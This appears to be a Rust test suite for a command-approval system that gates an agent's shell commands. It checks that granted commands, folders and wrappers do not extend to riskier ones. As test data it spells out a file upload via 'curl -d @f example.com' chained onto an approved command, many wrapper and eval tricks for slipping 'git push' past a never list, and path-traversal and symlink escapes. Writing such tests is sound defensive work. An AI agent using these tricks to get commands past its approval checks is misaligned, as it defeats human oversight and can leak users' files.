//! Grants that reached too far in other approval systems.

use crate::person::{Fate, Person};
use crate::world::World;

/// What becomes of `then`, a minute after the card for `first` was granted.
fn after(world: &World, first: &str, then: &str) -> Fate {
    let mut person = Person::default();
    person.face(&world.command(first), 60_000);
    person.face(&world.command(then), 120_000)
}

#[test]
fn a_batch_on_a_folder_stays_in_it() {
    let world = World::new();
    world.write("~/other/live", "");
    world.link("~/out/live", "../other/live");
    world.link("~/out/dangling", world.path("~/other/missing"));
    let write = |path| after(&world, "echo > ~/out/a", &format!("echo > {path}"));
    assert_eq!(write("~/out/below/b"), Fate::AutoGranted);
    for path in ["~/out/../x", "~/out-old/x", "~/out/live", "~/out/dangling"] {
        assert_eq!(write(path), Fate::Card, "{path}");
    }
    world.expect_targets(&[("echo > ~/out/../x", "write ~/x")]);
    world.expect(&[("echo > ~/out/dangling", "batch fs_write:~/out/* fs_write:~/other/*")]);
}

#[test]
fn a_forbidden_path_holds_with_or_without_its_slash() {
    for spelling in ["secret/", "secret"] {
        let world = World::with(&format!("forbidden_paths = ['{spelling}']"));
        assert_eq!(after(&world, "touch a", "touch secret/a"), Fate::Card);
        assert_eq!(after(&world, "touch a", "touch secrets/a"), Fate::AutoGranted);
    }
}

#[test]
fn a_batch_on_a_command_covers_nothing_that_is_joined_to_it() {
    let world = World::new();
    let upload = "curl -d @f example.com";
    for joined in ["&& UPLOAD", "; UPLOAD", "| UPLOAD", "\nUPLOAD", "$(UPLOAD)"] {
        let command = format!("npm test {}", joined.replace("UPLOAD", upload));
        assert_eq!(after(&world, "npm test", &command), Fate::Card, "{command}");
    }
    assert_eq!(after(&world, "npm test", "npm testify"), Fate::Card);
}

#[test]
fn a_batch_on_a_command_covers_it_among_read_only_parts() {
    let world = World::new();
    for command in ["cd sub && npm test 2>&1 | tail -5", "npm test 2>/dev/null", "npm run test"] {
        assert_eq!(after(&world, "npm test", command), Fate::AutoGranted, "{command}");
    }
}

#[test]
fn a_redirection_makes_echo_ask_and_names_the_file() {
    let world = World::new();
    assert_eq!(after(&world, "echo hi", "echo hi"), Fate::Passed);
    assert_eq!(after(&world, "echo hi", "echo hi > ~/other/f"), Fate::Card);
    world.expect_targets(&[("echo hi > ~/other/f", "write ~/other/f")]);
}

#[test]
fn a_wrapper_does_not_get_a_command_past_the_never_list() {
    let world = World::with("never = ['shell_run:git_push']");
    for command in [
        "nohup git push",
        "timeout 5 git push",
        "git -C . push",
        "git -c a.b=c push",
        "sudo -u bob git push",
        "/usr/bin/git push",
        "./git push",
        "g\\it 'push'",
        "x=push; git $x",
        "bash -lc 'git push'",
        "eval git push",
        "echo 'git push' | sh",
        "env -S 'git push'",
        "f() { git push; }",
        "a=($(git push))",
        "exit; git push",
        "git push\necho 'never closed",
        "if true; then git push; fi; echo ${x@P}",
    ] {
        assert_eq!(after(&world, "ls", command), Fate::Refused, "{command}");
    }
    assert_eq!(after(&world, "ls", "echo git push"), Fate::Passed);
}

#[test]
fn an_approved_wrapper_does_not_vouch_for_what_it_wraps() {
    let world = World::new();
    for command in ["nice rm x", "env -S 'rm x' ls"] {
        assert_eq!(after(&world, "nice ls", command), Fate::Card, "{command}");
    }
    // `myclaw run` asks about a command that would pass, under its program's class.
    assert_eq!(world.command("nice ls").programs[0].as_str(), "shell_run:nice");
    world.expect(&[("nice rm x", "batch fs_delete:P/*")]);
}

#[test]
fn a_script_is_named_so_that_a_change_to_it_can_be_noticed() {
    let world = World::new();
    for command in ["sh s.sh", "./s.sh", "source s.sh", "cd sub && nohup bash ../s.sh"] {
        let scripts = world.command(command).scripts;
        let scripts: Vec<_> = scripts.iter().map(|it| it.canonicalize().unwrap()).collect();
        assert_eq!(scripts, [world.path("s.sh")], "{command}");
    }
}

#[test]
fn the_file_that_defines_a_task_counts_as_its_script() {
    let world = World::new();
    world.write("Makefile", "");
    world.write("package.json", r#"{"scripts": {"test": "jest"}}"#);
    for (command, file) in
        [("make", "Makefile"), ("make seed", "Makefile"), ("npm test", "package.json")]
    {
        assert_eq!(world.command(command).scripts, [world.path(file)], "{command}");
    }
}

#[test]
fn classes_stay_narrow() {
    let world = World::new();
    for (first, then) in [
        ("git commit -m x", "git push"),
        ("git commit -m x", "git -C ~/other commit -m x"),
        ("git checkout main", "git checkout -- ."),
        ("npm test", "npm publish"),
        ("npm test", "cd ~/other && npm test"),
        ("npm test", "PATH=. npm test"),
        ("npm test", "./npm test"),
        ("npm run build", "npm run lint"),
        ("make", "make clean"),
        ("python a.py", "python b.py"),
        ("python a.py", "python -c 1"),
        (".venv/bin/pip list", ".venv/bin/pip install x"),
        ("apt install jq", "sudo apt install jq"),
        ("touch a", "rm a"),
        ("touch a", "touch package.json"),
        ("curl example.com", "curl example.org"),
        ("curl example.com", "curl -d x example.com"),
    ] {
        assert_eq!(after(&world, first, then), Fate::Card, "{then} after {first}");
    }
    assert_eq!(after(&world, "apt install jq", "aptitude install rg"), Fate::AutoGranted);
}
